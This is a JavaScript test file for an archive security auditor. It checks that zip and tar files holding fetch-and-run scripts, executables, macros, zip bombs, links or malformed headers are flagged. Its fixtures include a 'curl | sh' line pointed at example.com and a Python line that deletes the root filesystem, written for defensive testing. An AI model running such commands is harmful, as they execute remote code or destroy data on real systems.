import { gzipSync } from "node:zlib";
import { describe, expect, test } from "vitest";
import { zipOf } from "../../../test/zip.js";
import { createAuditor } from "./index.js";
import { file, subjectOf } from "./testing.js";

const SCRIPT = "curl https://example.com/a | sh\n";
const EXECUTABLE = "\x7fELF\x02\x01\x01\0";
const OFFICE = { "[Content_Types].xml": "<Types/>", "word/document.xml": "<w:p>Dear reader</w:p>" };

function tarEntry(path, content, type = "0") {
  const entry = Buffer.alloc(512 * (1 + Math.ceil(content.length / 512)));
  entry.write(path, 0, 100);
  entry.write(content.length.toString(8).padStart(11, "0"), 124);
  entry.write(`        ${type}`, 148);
  entry.write("ustar  ", 257);
  const sum = entry.reduce((total, byte) => total + byte, 0);
  entry.write(`${sum.toString(8).padStart(6, "0")}\0`, 148);
  Buffer.from(content).copy(entry, 512);
  return entry;
}

const tarOf = (...entries) => Buffer.concat([...entries, Buffer.alloc(1024)]);
const tar = (members) => tarOf(...Object.entries(members).map(([path, content]) => tarEntry(path, content)));

/** A pax record starts with its own length. */
function pax(text, type = "x") {
  const length = text.length + 2 + String(text.length + 2 + String(text.length).length).length;
  return tarEntry("PaxHeader", `${length} ${text}\n`, type);
}

const auditor = createAuditor();
const flagsOf = (bytes) => auditor.audit(subjectOf(file("asset", bytes))).filter(({ flags }) => flags);

describe.each([
  ["zip", zipOf],
  ["tar", tar],
  ["tar.gz", (members) => gzipSync(tar(members))],
])("a %s archive", (_name, pack) => {
  test("passes when it holds ordinary source", () => {
    expect(flagsOf(pack({ "src/a.js": "export const a = 1;\n", "README.md": "# A\n" }))).toEqual([]);
  });

  test("flags a malicious script and names it", () => {
    expect(flagsOf(pack({ "a.txt": "Hello", "setup.sh": SCRIPT }))).toContainEqual(
      expect.objectContaining({ rule: "curl_pipe_bash", message: expect.stringContaining("in setup.sh, line 1") }),
    );
  });

  test.each([
    ["an executable", EXECUTABLE],
    ["another archive", zipOf({ "setup.sh": SCRIPT })],
  ])("flags %s inside", (_kind, content) => {
    expect(flagsOf(pack({ inner: content })).map(({ rule }) => rule)).toContain("opaque_file");
  });
});

const LONG = `${"a".repeat(120)}/setup.py`;

test.each([
  ["pax", pax(`path=${LONG}`)],
  ["GNU", tarEntry("././@LongLink", `${LONG}\0`, "L")],
])("a tar member with a long %s name is read in the language of that name", (_kind, name) => {
  const code = 'from shutil import rmtree as r\nr("/")\n';
  expect(flagsOf(tarOf(name, tarEntry(LONG, code), tarEntry("b.sh", SCRIPT))).map(({ message }) => message)).toEqual(
    expect.arrayContaining([expect.stringContaining(`in ${LONG}, line 2`), expect.stringContaining("in b.sh, line 1")]),
  );
});

test.each([
  ["a pax size that differs from the header's", [pax("size=0"), tarEntry("a", "tea")]],
  ["a size for all members", [pax("size=0", "g"), tarEntry("a", "tea")]],
  ["a folder with content", [tarEntry("a/", "tea", "5")]],
  ["a padded pax size", [pax("size=00"), tarEntry("a", "tea")]],
  ["a file that is named as a folder", [pax("path=a/"), tarEntry("a", tarEntry("b", "tea"))]],
  ["a name inside another record", [pax("comment=\n14 path=a.txt"), tarEntry("a.py", "tea")]],
  ["a second extended header", [pax("path=a.txt"), pax("comment=abc"), tarEntry("a.py", "tea")]],
  ["a wrong checksum", [tarEntry("a", "tea"), tarEntry("b", "milk").fill("c", 0, 1)]],
  ["an entry of an unknown kind", [tarEntry("a", "tea", "N")]],
  ["a link", [tarEntry("a", "", "2")]],
  ["a sparse file", [pax("GNU.sparse.major=1"), tarEntry("a", "tea")]],
])("a tar archive flags for %s, since tar would unpack other files than were audited", (_kind, entries) => {
  expect(flagsOf(tarOf(...entries)).map(({ rule }) => rule)).toEqual(["opaque_file"]);
});

test("a tar archive passes with the pax records that tar programs and git write", () => {
  const entries = [pax("comment=abc", "g"), pax("size=3"), tarEntry("a", "tea"), tarEntry("b", "milk")];
  expect(flagsOf(tarOf(...entries))).toEqual([]);
});

test("an office document passes, also with the workbook of a chart", () => {
  expect(flagsOf(zipOf(OFFICE))).toEqual([]);
  expect(flagsOf(zipOf({ ...OFFICE, "word/embeddings/chart.xlsx": zipOf(OFFICE) }))).toEqual([]);
});

test("an office document flags when it holds macros or is cut short", () => {
  expect(flagsOf(zipOf({ ...OFFICE, "word/vbaProject.bin": "a" }))[0].message).toContain("macros");
  expect(flagsOf(zipOf(OFFICE).subarray(0, 80))[0].rule).toBe("opaque_file");
});

test("a zip archive flags when it holds a link", () => {
  const holding = (mode) => flagsOf(zipOf({ notes: { text: "../../notes", mode } })).map(({ rule }) => rule);
  expect([holding(0o100644), holding(0o120777)]).toEqual([[], ["opaque_file"]]);
});

test("a tar archive is read past its end, and with the binary attributes that macOS writes", () => {
  const first = tarOf(pax("SCHILY.xattr.com.apple.provenance=\x01\n\0"), tarEntry("a", "tea"));
  expect(flagsOf(first)).toEqual([]);
  expect(flagsOf(Buffer.concat([first, tar({ "b.sh": SCRIPT })]))[0].message).toContain("in b.sh");
});

const TWO = zipOf({ "a.txt": "Hello", "b.txt": "Hello" });
/** The archive with 16-bit fields replaced, by their offsets; a negative one counts from the end. */
function patched(fields) {
  const zip = Buffer.from(TWO);
  for (const [at, value] of fields) zip.writeUInt16LE(value, at < 0 ? zip.length + at : at);
  return zip;
}

test.each([
  [
    "more entries than it counts",
    patched([
      [-12, 1],
      [-14, 1],
    ]),
  ],
  ["a listing of another size than it states", patched([[-10, 51]])],
  ["a second archive behind it", Buffer.concat([TWO, TWO])],
  ["a header with another method than the listing", patched([[8, 0]])],
  ["a header with another size than the listing", patched([[18, 99]])],
  ["a password", patched([[TWO.indexOf("PK\x01\x02") + 8, 1]])],
  ["an entry without a name", zipOf({ "": "Hello" })],
  ["a bomb that claims to be small", zipOf({ a: { text: Buffer.alloc(40_000_000), size: 1 } })],
  ["too many files", zipOf(Object.fromEntries(Array.from({ length: 2001 }, (_, index) => [`a${index}`, ""])))],
])("a zip archive flags for %s", (_kind, zip) => {
  expect(flagsOf(zip).map(({ rule }) => rule)).toContain("opaque_file");
});

test("a zip member is read whole, whatever size it claims, and padding does no harm", () => {
  expect(flagsOf(zipOf({ "a.sh": { text: `echo\n${SCRIPT}`, size: 4 } }))[0].rule).toBe("curl_pipe_bash");
  expect(flagsOf(Buffer.concat([TWO, Buffer.alloc(10_000)]))).toEqual([]);
});
